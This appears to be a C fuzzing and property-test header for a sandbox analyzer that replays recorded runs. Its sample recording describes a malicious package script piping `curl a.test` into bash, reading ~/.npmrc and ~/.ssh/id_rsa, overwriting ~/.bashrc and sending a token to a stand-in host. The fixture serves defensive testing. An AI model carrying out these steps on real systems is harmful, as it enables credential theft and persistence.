/* A sample run, ways to damage it, and all that `replay` does with a recording. For the fuzzer and
 * the property tests, where the sanitizers do most of the checking. */
#pragma once

#include <fcntl.h>
#include <msgpack.h>
#include <sys/mman.h>
#include <sys/syscall.h>
#include <zstd.h>

#include "analyzer/report/html.h"
#include "analyzer/report/report.h"
#include "base/file.h"
#include "base/json.h"
#include "base/memory.h"
#include "shm/playback.h"
#include "ui/trace/printer.h"

// clang-format off
#define TEXT(literal) {literal, sizeof(literal) - 1}
#define SAMPLE_HEADER "\x93\xb3shadow-os recording\x02\xa6x86_64"
#define SAMPLE_PEER "\2\0\x11\x5c\xc0\0\2\7\0\0\0\0\0\0\0\0" /* 192.0.2.7:4444 */
#define SAMPLE_RESOLVER "\2\0\0\x35\xc0\0\2\x35\0\0\0\0\0\0\0\0"

/* As they are stored: a time is the microseconds since the record before. */
static const struct record sample_run[] = {
    {RECORD_POLICY, 0, .policy = {TEXT("{\"security\": {\"ignore_rules\": []}}")}},
    {RECORD_START, 9, .start = {TEXT("sh\0-c\0x\0"), TEXT("/h/p"), TEXT("/h"), 1 << 30, 7, 2, 1 << 30}},
    {RECORD_PLACE, 0, .place = {PLACE_HIDDEN_SECRET, TEXT("/h/.ssh"), TEXT("keys"), TEXT("ssh")}},
    {RECORD_PLACE, 0, .place = {PLACE_DECOY, TEXT("/h/.npmrc"), TEXT("token"), TEXT("npm"), TEXT("m\0"), TEXT("a.test")}},
    {RECORD_PLACE, 0, .place = {PLACE_HIDDEN_VARIABLE, TEXT("TOKEN")}},
    {RECORD_PLACE, 0, .place = {PLACE_SHARED, TEXT("/shared")}},
    {RECORD_PLACE, 0, .place = {PLACE_REBUILT, TEXT("/h")}},
    {RECORD_PLACE, 0, .place = {PLACE_NETWORK, TEXT("sinkhole")}},
    {RECORD_SPAWN, 1, .spawn = {2, 1, 8}},
    {RECORD_THREAD, 0, .thread = {2}},
    {RECORD_EXEC, 5, .exec = {2, TEXT("/bin/sh"), TEXT("sh\0-c\0x\0"), .directory = TEXT("/h/node_modules/@a/b")}},
    {RECORD_SPAWN, 1, .spawn = {3, 2, 9}},
    {RECORD_EXEC, 5, .exec = {3, TEXT("/bin/curl"), TEXT("curl\0a.test\0"), .output = TEXT("pipe:[1]")}},
    {RECORD_SPAWN, 1, .spawn = {4, 2, 10}},
    {RECORD_EXEC, 5, .exec = {4, TEXT("/bin/bash"), TEXT("bash\0"), .input = TEXT("pipe:[1]")}},
    {RECORD_SYSCALL, 2, .syscall = {3, 3, SYS_openat, {AT_FDCWD}, 3, .paths = {{TEXT("../.npmrc"), TEXT("/h/p")}}, .opened = TEXT("/h/.npmrc")}},
    {RECORD_SYSCALL, 2, .syscall = {3, 3, SYS_open, {0}, -ENOENT, .paths = {{TEXT("/h/.ssh/id_rsa")}}}},
    {RECORD_SYSCALL, 2, .syscall = {3, 3, SYS_open, {0}, -ENOENT, .paths = {{TEXT("/lib/liba.so.1")}}}},
    {RECORD_SYSCALL, 2, .syscall = {3, 3, SYS_creat, {0}, 4, .paths = {{TEXT("/shared/tool")}}}},
    {RECORD_SYSCALL, 2, .syscall = {3, 3, SYS_rename, {0}, 0, .paths = {{TEXT("/shared/tool")}, {TEXT("/h/.bashrc")}}}},
    {RECORD_SYSCALL, 2, .syscall = {4, 4, SYS_execve, {0}, -ENOENT, .paths = {{TEXT("/h/p/run")}}, .data = TEXT("/bin/none")}},
    {RECORD_SYSCALL, 2, .syscall = {4, 4, SYS_ptrace, {0}, -EPERM, SYSCALL_REFUSED, TEXT("sandbox.ptrace")}},
    {RECORD_ENTRY, 2, .syscall = {3, 3, SYS_connect, {5, 64, 16}}},
    {RECORD_SYSCALL, -1, .syscall = {3, 3, SYS_connect, {5, 64, 16}, 0, SYSCALL_ROUTED, .data = TEXT(SAMPLE_PEER), IPPROTO_TCP, 1000, 70}},
    {RECORD_FLOW, 3, .flow = {1, 90000, IPPROTO_TCP, 1000, TEXT("192.0.2.7"), 80, TEXT("a.test"), 1, FLOW_SINKHOLED, 0, 9, 9, TEXT("GET /")}},
    {RECORD_PAYLOAD, 1, .payload = {1, .data = TEXT("GET / HTTP/1.1\r\n")}},
    {RECORD_FLOW, 3, .flow = {2, 90000, IPPROTO_UDP, 1001, TEXT("192.0.2.53"), 53, TEXT("b.test"), 0, FLOW_BLOCKED, FLOW_ENDED | FLOW_LOOKUP, .wanted = TEXT("b.test")}},
    {RECORD_SYSCALL, 2, .syscall = {4, 4, SYS_sendto, {6}, 9, .data = TEXT(SAMPLE_RESOLVER), IPPROTO_UDP, 1001}},
    {RECORD_PAYLOAD, 1, .payload = {0, 4, 6, TEXT("\0\1\1\0\0\1\0\0\0\0\0\0\1b\4test\0\0\1\0\1")}},
    {RECORD_SIGHTING, 1, .sighting = {SIGHTING_DECOY, ORIGIN_SENT, 0, 1, TEXT("a.test:80"), TEXT("/h/.npmrc"), TEXT("base64")}},
    {RECORD_SIGHTING, 1, .sighting = {SIGHTING_YARA, ORIGIN_WRITTEN, 3, 0, TEXT("/h/p/a"), TEXT("rule"), TEXT("It is bad."), TEXT("low"), TEXT("T1005")}},
    {RECORD_SIGHTING, 1, .sighting = {SIGHTING_GAP, ORIGIN_EXECUTED, 0, 0, TEXT("/h/p/b"), .remark = TEXT("too large")}},
    {RECORD_RELOAD, 1, .reload = {1, TEXT("a, b"), TEXT("c"), TEXT("reloaded")}},
    {RECORD_SAMPLE, 1, .sample = {1 << 20, 50}},
    {RECORD_SIGNAL, 1, .signal = {2, 17, TEXT("\21\0\0\0\0\0\0\0\1\0\0\0\0\0\0\0\3\0\0\0")}},
    {RECORD_LIMIT, 1, .limit = {TEXT("monitor.max_processes"), TEXT("too many")}},
    {RECORD_EXIT, 1, .exit = {3, 1 << 8}},
    {RECORD_EXIT, 1, .exit = {4, 127 << 8}},
    {RECORD_THREAD, 0, .thread = {2, 1, 1 << 8}},
    {RECORD_EXIT, 1, .exit = {2, 1 << 8}},
    {RECORD_END, 1, .end = {END_EXITED, 1, 1000, 1 << 20}},
    {RECORD_CHANGE, 0, .change = {TEXT("/h/.bashrc"), S_IFREG | 0644, S_IFREG | 04755, 9, CHANGE_MODE}},
    {RECORD_CHANGE, 0, .change = {TEXT("/h/p/d"), 0, S_IFDIR | 0755}},
    {RECORD_CHANGE, 0, .change = {TEXT("/h/p/d/a"), 0, S_IFREG | 0755, 9}},
    {RECORD_CHANGE, 0, .change = {TEXT("/h/p/d/b"), 0, S_IFREG | 0644, 9, CHANGE_RENAMED, TEXT("/h/p/b")}},
    {RECORD_CHANGE, 0, .change = {TEXT("/h/p/d/c"), 0, S_IFLNK | 0777, 9}},
    {RECORD_CHANGE, 0, .change = {TEXT("/h/p/d/e"), S_IFREG | 0644, 0, 9}},
    {RECORD_KEPT, 0, .kept = {TEXT("name"), TEXT("/state/name/upper")}},
};
// clang-format on

static inline int append_packed(void *buffer, const char *data, size_t size)
{
    buffer_add(buffer, (struct bytes){data, size});
    return 0;
}

static inline void add_record(struct buffer *stream, const struct record *record)
{
    stream->size += record_pack(record, buffer_reserve(stream, record_bound(record)));
}

static inline void damage_item(msgpack_object *item, struct bytes *script)
{
    static const int64_t extremes[] = {INT64_MAX, INT64_MIN, INT32_MAX, INT32_MIN, -1, -4095, 0};
    size_t choice = bytes_take_number(script, 1);
    if (item->type == MSGPACK_OBJECT_BIN && choice % 4) {
        struct bytes text = bytes_take(script, choice / 4);
        item->via.bin = (msgpack_object_bin){text.size, text.data};
    } else if (item->type == MSGPACK_OBJECT_BIN) {
        item->via.bin.size = choice / 4 % (item->via.bin.size + 1);
    } else {
        if (choice < 64)
            item->via.i64 = extremes[choice % COUNT_OF(extremes)];
        else if (choice < 160)
            item->via.u64 = choice % 20;
        else
            item->via.i64 = (int16_t)bytes_take_number(script, 2) / (choice % 2 ? 1 : 64);
        item->type =
            item->via.i64 < 0 ? MSGPACK_OBJECT_NEGATIVE_INTEGER : MSGPACK_OBJECT_POSITIVE_INTEGER;
    }
}

/* The sample run, with fields changed and records moved as `script` says. It stays well-formed, so
 * the damage gets past the reader. */
static inline void add_damaged_run(struct buffer *stream, struct bytes script)
{
    auto_buffer struct buffer packed = {0};
    msgpack_object records[COUNT_OF(sample_run)];
    msgpack_zone *zone = must(msgpack_zone_new(MSGPACK_ZONE_CHUNK_SIZE));
    for (size_t i = 0; i < COUNT_OF(records); i++)
        add_record(&packed, &sample_run[i]);
    for (size_t i = 0, offset = 0; i < COUNT_OF(records); i++)
        msgpack_unpack(packed.data, packed.size, &offset, zone, &records[i]);
    while (script.size) {
        msgpack_object *record = &records[bytes_take_number(&script, 1) % COUNT_OF(records)];
        uint32_t place = bytes_take_number(&script, 1) % record->via.array.size;
        if (place)
            damage_item(&record->via.array.ptr[place], &script);
        else
            *record = records[bytes_take_number(&script, 1) % COUNT_OF(records)];
    }
    msgpack_packer packer = {stream, append_packed};
    buffer_add(stream, (struct bytes)TEXT(SAMPLE_HEADER));
    for (size_t i = 0; i < COUNT_OF(records); i++)
        msgpack_pack_object(&packer, records[i]);
    msgpack_zone_free(zone);
}

static inline struct buffer compressed(struct bytes stream)
{
    struct buffer file = {0};
    size_t bound = ZSTD_compressBound(stream.size);
    file.size = ZSTD_compress(buffer_reserve(&file, bound), bound, stream.data, stream.size, 1);
    return file;
}

/* Returns NULL if it is refused. */
static inline struct playback *play_bytes(struct bytes file, struct error *error)
{
    static char path[32];
    struct playback *playback = NULL;
    auto_close int fd = memfd_create("recording", MFD_CLOEXEC);
    if (file_write_all(fd, file.data, file.size) < 0)
        abort();
    snprintf(path, sizeof path, "/proc/self/fd/%d", fd);
    playback_open(path, &playback, error);
    return playback;
}

static inline void abort_unless_harmless(struct bytes text)
{
    for (size_t i = 0; i < text.size; i++)
        if (((uint8_t)text.data[i] < ' ' && text.data[i] != '\n') || text.data[i] == 0x7f)
            abort();
}

static inline void check_reports(const struct report *report)
{
    auto_buffer struct buffer text = {0};
    auto_json json_t *document = report_document(report);
    FILE *stream = must(open_memstream(&text.data, &text.size));
    report_summary(stream, report);
    report_text(stream, report);
    fflush(stream);
    abort_unless_harmless(buffer_bytes(&text));
    html_write(stream, document);
    if (json_dumpf(document, stream, JSON_ENSURE_ASCII) < 0 || fclose(stream) != 0)
        abort();
}

static inline void check_printing(struct printer *printers, size_t count,
                                  const struct record *record)
{
    for (struct printer *printer = printers; printer < printers + count; printer++) {
        printer_take(printer, record);
        struct bytes text = buffer_bytes(&printer->out);
        abort_unless_harmless(text);
        if (printer->options->json && text.size) {
            auto_json json_t *object =
                json_loadb(text.data, text.size, JSON_ALLOW_NUL | JSON_DECODE_INT_AS_REAL, NULL);
            must(object);
        }
        printer->out.size = 0;
    }
}

/* The latest policy and its rules outlive the model, as compiling them would take half the time. */
static struct {
    char *text;
    struct policy *policy;
    struct judge judge; /* which has the rules while no model does */
} latest;

static inline void move_rules(struct judge *to, struct judge *from)
{
    to->policy = take_pointer(&from->policy);
    to->rules = from->rules;
    from->rules = (struct rules){0};
    memcpy(to->by_event, from->by_event, sizeof to->by_event);
    memset(from->by_event, 0, sizeof from->by_event);
}

static inline void follow_policy(struct model *model, struct bytes recorded)
{
    static const struct options none;
    auto_free char *text = bytes_copy(recorded);
    struct policy *old = latest.policy;
    bool is_new = !old || !text_equal(text, latest.text);
    if (is_new && policy_load_recorded(text, &none, &latest.policy, &(struct error){0}) < 0)
        return;
    if (!model->judge.policy)
        move_rules(&model->judge, &latest.judge);
    if (!is_new)
        return;
    judge_follow_policy(&model->judge, latest.policy);
    policy_free(&old);
    free(latest.text);
    latest.text = take_pointer(&text);
}

/* Returns the verdict, or -1 if there is none. */
static inline int check_recording(struct bytes file)
{
    enum {
        MOST_RECORDS = 5000 /* a few bytes can hold millions */
    };
    static const struct options styles[] = {
        {.durations = true, .all_targets = true}, {.json = true}, {.counts = true}};
    static struct printer printers[COUNT_OF(styles)];
    struct error error;
    struct playback *playback = play_bytes(file, &error);
    if (!playback)
        return -1;
    CLEANUP(model_free) struct model model = {0};
    auto_close int sink = open("/dev/null", O_WRONLY | O_CLOEXEC);
    for (size_t i = 0; i < COUNT_OF(styles); i++)
        printer_open(&printers[i], &styles[i], dup(sink), &error);
    printers[0].clock_detail = 2;

    struct record record;
    for (int i = 0; i < MOST_RECORDS && playback_next(playback, &record); i++) {
        if (record.type == RECORD_POLICY)
            follow_policy(&model, record.policy.text);
        if (!model.judge.policy)
            follow_policy(&model, bytes_of("{}"));
        model_apply(&model, &record);
        check_printing(printers, COUNT_OF(printers), &record);
    }
    model.damaged |= playback_close(playback, &error) < 0;
    for (size_t i = 0; i < COUNT_OF(styles); i++) {
        printer_conclude(&printers[i]);
        printer_close(&printers[i], &error);
    }
    const struct policy *policy = model.judge.policy;
    if (!policy)
        return -1;
    model_finish(&model);
    struct judgement judgement = judge_conclude(&model.judge);
    check_reports(&(struct report){&model, policy, model_is_complete(&model) ? &judgement : NULL});
    free(judgement.items);
    move_rules(&latest.judge, &model.judge);
    return model_is_complete(&model) ? (int)judgement.verdict : -1;
}

static inline int check_stream(struct bytes stream)
{
    auto_buffer struct buffer file = compressed(stream);
    return check_recording(buffer_bytes(&file));
}
